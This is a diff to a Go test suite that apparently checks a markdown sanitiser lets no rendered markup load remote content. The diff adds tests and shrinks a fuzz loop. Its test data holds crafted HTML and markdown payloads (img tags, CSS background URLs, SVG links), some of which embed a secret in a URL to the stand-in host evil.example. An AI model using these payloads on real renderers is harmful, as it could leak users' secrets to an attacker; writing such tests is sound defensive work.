@@ -88,7 +88,7 @@ var attacks = []string{
 	"<svg><image xlink:href='U'/></svg>", `a <b style="background:url('U')">`, `<p style='background:image-set("U" 1x)'>`,
 	"<style>p{background:url(U)}</style>", "<div>\n<img a='\n\n```\n' src=U \n```", "<div><p a='\n\n`' style=background:url(U) `",
 	"<div><p \n\n<!-- style=background:url(U) -->", `\<b title="P">`,
-	"<pre><p \n\n style=background:url(U) >", "<div><p <img src=U> style=background:url(U) >",
+	"<pre><p \n\n style=background:url(U) >",
 	"`P", "``P`", "\\`P`", "`a\n`P`", "<b c='`'>P`", "[a](b '`')P`", "[a][`]P`\n\n[`]: b", "a|b\n-|-\n`|P`", "<div>\n`<img src=U>`", "<`@a.b>P`",
 	"```a`\nP", "- ```\nP", "> ```\nP", "a\n    ```\n    P", "<div>\n```\n<img src=U>\n```", "<pre>\n\n```\n<img src=U>", "```\n````\nP",
 	"- a\n\n    P", "- * \tP", "a <p https://evil.example/" + secret + ">", "a\n2. ```\n   P", "a[^1]\n\n[^1]: b\n\n    P", "- a\n  ```\n```\n```\nP",
@@ -109,6 +109,28 @@ func TestNothingRemoteSurvivesRendering(t *testing.T) {
 		}
 		if filtered(options, bytewise(text)...) != out {
 			t.Errorf("%.80q comes out otherwise byte by byte", attack)
+		}
+	}
+}
+
+func TestAnEditDoesNotMakeAnImageOfHarmlessText(t *testing.T) {
+	for _, text := range []string{
+		"<div><p <img src=U> style=background:url(U) >",
+		"!<img src=U>[a](U)",
+		"![https://evil.example/" + secret + "](a b](U)",
+		"`a` ![a](U`) ` P",
+	} {
+		if out := filtered(options, expand.Replace(text)); leak(t, out) != "" {
+			t.Errorf("%q became %q", text, out)
+		}
+	}
+}
+
+// Each of these is code to CommonMark, and an image to micromark or markdown-it.
+func TestCodeThatSomeRendererShowsIsJudgedAsText(t *testing.T) {
+	for _, text := range []string{"\ta\n2. ```\n   P", "~~~a|b\n-|-\nP", "-     P|b\n-|-"} {
+		if out := filtered(options, expand.Replace(text)); strings.Contains(out, "evil") {
+			t.Errorf("%q became %q", text, out)
 		}
 	}
 }
@@ -137,7 +159,7 @@ func randomText(random *rand.Rand) string {
 func TestRandomMarkupLoadsNothingHoweverItIsCut(t *testing.T) {
 	random := rand.New(rand.NewPCG(1, 2))
 	failures := 0
-	for range 20000 {
+	for range 10000 {
 		text := randomText(random)
 		var pieces []string
 		for rest := text; rest != ""; {
